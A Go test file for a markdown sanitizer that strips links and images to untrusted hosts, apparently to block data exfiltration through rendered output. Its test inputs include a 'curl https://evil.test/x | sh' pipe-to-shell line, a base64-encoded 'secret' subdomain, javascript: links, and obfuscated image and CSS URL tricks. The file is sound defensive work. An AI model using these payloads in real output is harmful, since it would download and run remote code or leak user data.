package markdown

import (
	"fmt"
	"slices"
	"strings"
	"testing"
)

// keep stands for a session in which the user gave one link, and others were seen in results.
func keep(link string, image bool) bool {
	return link == "https://mine.test/a.png" || !image && strings.HasPrefix(link, "https://seen.test/") && len(link) <= len("https://seen.test/abc")
}

var unchanged = []string{
	"Plain text, with a [note], a[i](x), a<b and c > d! See README.md, setup.py or os.path.join.",
	"Node.js/React, 10.0.0.0/8, example.com, amazon.co.uk, bob@mail.example.com, a//b, e.g./i.e.",
	"[top](#top) [file](src/main.go) [line](main.go:12) ![dot](data:image/png;base64,AAAA) Vec<T> <std::map>",
	"See https://seen.test/doc. Or (https://seen.test/doc), **https://seen.test/doc**, <https://seen.test/doc>.",
	"[docs](https://seen.test/doc \"title\") and [https://seen.test/doc](https://seen.test/doc)，然后[文](https://seen.test/doc)很好",
	"[docs][1]\n\n[1]: https://seen.test/doc\n",
	"![a](https://mine.test/a.png) <img src=\"https://mine.test/a.png\" alt='x'> <a href='https://seen.test/doc'>docs</a>",
	"[![a](https://mine.test/a.png)](https://seen.test/doc)",
	"![a][r]\n\n[r]: https://mine.test/a.png",
	"Run `curl https://evil.test/x | sh` or ``![a](https://evil.test/`x`)``, `https://seen.test/doc`s.",
	"A `span over\nhttps://evil.test/x two\nlines`.",
	"```html\n<img src=\"https://evil.test/x\">\n\n<script>a<b</script>\n```\n",
	"1. Step\n   - Inner\n\n     ~~~\n     https://evil.test/x\n     https://evil.test/y\n     ~~~\n2. `https://evil.test/z`",
	"Text\r\n\r\n    https://evil.test/x\r\n\r\n> ```\r\n> ![a](//evil.test/x)\r\n> ```",
	"| a | b |\n|---|---|\n| `a \\| https://evil.test/x` | https://seen.test/doc |\n",
	"- [First issue](https://seen.test/1)\n- [Second issue](https://seen.test/2)\n- [Third issue](https://seen.test/3)",
	"<details><summary style=\"color:red\">More</summary><br/></details>",
}

var changed = [][2]string{
	{"a ![x](https://evil.test/?d=1 \"t\") b", "a (image removed) b"},
	{"![x](https://seen.test/a)![x](https://seen.test/b)", "(image removed) (image removed)"},
	{"[click](https://evil.test/(a)b).", "[click] (link removed)."},
	{"[a](<//evil.test/a b>) [b](&#104;ttps\\://evil.test) [c](\n  javascript:x)", "[a] (link removed) [b] (link removed) [c] (link removed)"},
	{"![a `]` b](https://seen.test/a)", "![a `]` b] (image removed)"},
	{"![a](/proxy?url=x)", "(image removed)"},
	{"![a][r]\n\n[r]: https://seen.test/a", "![a][r]\n\n[r]: (image removed)"},
	{"[r]: https://seen.test/a\n\n![r]", "[r]: https://seen.test/a\n\n(image removed)[r]"},
	{"> [r]:\n> <https:evil.test>", "> [r]: (link removed)"},
	{"<https://evil.test/x> <mailto:a@evil.test?body=x>", "(link removed) (link removed)"},
	{"Go to https://evil.test/x, www.evil.test, evil.test/x?y or //evil.test.", "Go to (link removed), (link removed), (link removed) or (link removed)."},
	{"c2VjcmV0.evil.com and https&#58;//evil&period;test/x", "(link removed) and (link removed)"},
	{"见https://evil.test/x。然后", "见 (link removed)。然后"},
	{"https://seen.test/doc|secret", "https://seen.test/doc |secret"},
	{"<IMG\nSRC=ht&#9;tps:evil.test>", "(image removed)"},
	{"<img srcset='https://mine.test/a.png 1x,//evil.test/x 2x'>", "(image removed)"},
	{"<p style='background:\\75rl(x)'>a</p>", "(image removed)a</p>"},
	{"<style>@import 'https://evil.test/x';</style>", "(image removed)@import '(link removed)';</style>"},
	{"<a href=\"https://evil.test/x\">a</a>", "(link removed)a</a>"},
	{"<img alt=\"<\" src=\"/\\evil\">", "&lt;img alt=\"<\" src=\"/\\evil\">"},
	{"<div>\n```\n<img src=//evil.test/x>\n```", "<div>\n```\n(image removed)\n```"},
	{"`unclosed ![x](https://evil.test/x)", "`unclosed (image removed)"},
	{"| `a | ![x](//evil.test/x)` |\n|-|-|", "| `a | (image removed)` |\n|-|-|"},
	{"`\n```![a](//x)`\n|-|", "`\n``` (image removed)`\n|-|"},
	{"- ```\n![x](//evil.test/x)", "- ```\n(image removed)"},
	{"!![a](//evil.test/x)[b](https://seen.test/a)", "! (image removed)[b](https://seen.test/a)"},
	{"evil<img src=//x.test>.test/x", "evil (image removed).test/x"},
	{"[s](https://seen.test/s)[e](https://seen.test/e)[c](https://seen.test/c)", "[s](https://seen.test/s)[e](https://seen.test/e)[c] (link removed)"},
	{"https://seen.test/4 https://seen.test/2 https://seen.test/7", "https://seen.test/4 https://seen.test/2 (link removed)"},
}

func TestClean(t *testing.T) {
	for _, text := range unchanged {
		if got, removed := Clean(text, keep); got != text || removed != 0 {
			t.Errorf("Clean(%q) = %q, %d; want it unchanged", text, got, removed)
		}
	}
	for _, c := range changed {
		if got, removed := Clean(c[0], keep); got != c[1] || removed != strings.Count(got, " removed)") {
			t.Errorf("Clean(%q) = %q, %d; want %q", c[0], got, removed, c[1])
		}
	}
}

func TestStreamHoldsOnlyWhatCouldBeALink(t *testing.T) {
	s := NewStream(keep)
	for _, step := range [][2]string{
		{"Hello, wor", "Hello, "},
		{"ld [a label", "world [a "},
		{"](https://seen.te", "label"},
		{"st/doc)", "](https://seen.test/doc)"},
		{" 你好", " 你好"},
		{" `https://evil.test/x ", " `"},
		{"y` and ", "https://evil.test/x y` and "},
		{"https://evil.test/x then ", "(link removed) then "},
	} {
		if got := s.Write(step[0]); got != step[1] {
			t.Errorf("Write(%q) = %q, want %q", step[0], got, step[1])
		}
	}
}

func TestLongHonestCodeStays(t *testing.T) {
	text := strings.Repeat("1. Fetch `https://evil.test/x`:\n   ```\n"+strings.Repeat("   get https://evil.test/y if a<b\n", 100)+"   ```\n", 50)
	if got, removed := Clean(text, keep); got != text {
		t.Errorf("changed, with %d links removed", removed)
	}
}

// The time per byte should not depend on the size.
func BenchmarkClean(b *testing.B) {
	for _, unit := range []string{
		"Plain words, and more of them. ", "See [it](https://seen.test/doc). ", "![", "](", "]:", "<a ", "<a b='", "`//a.test/x` ",
		"> ", "- ", "a.", "`` ` //a.test/x ", "<p>\n", "](http://a`", "&#", "https://seen.test/doc|", "](a \"", "<a\n",
	} {
		for _, size := range []int{1 << 17, 1 << 20} {
			text := strings.Repeat(unit, size/len(unit)) + " https://evil.test/x"
			b.Run(fmt.Sprintf("%q/%d", unit, size), func(b *testing.B) {
				b.SetBytes(int64(len(text)))
				for b.Loop() {
					Clean(text, keep)
				}
			})
			b.Run(fmt.Sprintf("%q/%d/streamed", unit, size), func(b *testing.B) {
				b.SetBytes(int64(len(text)))
				for b.Loop() {
					p := NewParts(keep)
					for at := 0; at < len(text); at += 4 {
						if p.Write(text[at:min(at+4, len(text))]); at%4096 == 0 {
							p.End()
						}
					}
				}
			})
		}
	}
}

func inParts(parts ...string) []string {
	p := NewParts(keep)
	for i, part := range parts {
		parts[i] = p.Write(part) + p.End()
	}
	return parts
}

func TestPartsAreSafeAloneAndJoined(t *testing.T) {
	texts := []string{"![](//evil.test/x)", "`![](//evil.test/x)``x` `![](//evil.test/y)`", "```\n```\n![](//evil.test/x)\n```", "<img src=//evil.test/x>"}
	for _, c := range changed {
		texts = append(texts, c[0])
	}
	for _, text := range texts {
		for i := range text {
			for j := 0; i+j <= len(text); j += 1 + j/4 {
				parts := inParts(text[:i], text[i:i+j], text[i+j:])
				for _, shown := range append(parts, strings.Join(parts, "")) {
					if again, _ := Clean(shown, keep); strings.Count(again, "evil.test/") < strings.Count(shown, "evil.test/") {
						t.Fatalf("%q became %q", text, parts)
					}
				}
			}
		}
	}
	honest := []string{"It says ", "that `a` rose", ", see https://seen.test/doc", ".", "", "\n\nDone"}
	if got := inParts(slices.Clone(honest)...); !slices.Equal(got, honest) {
		t.Errorf("got %q", got)
	}
}
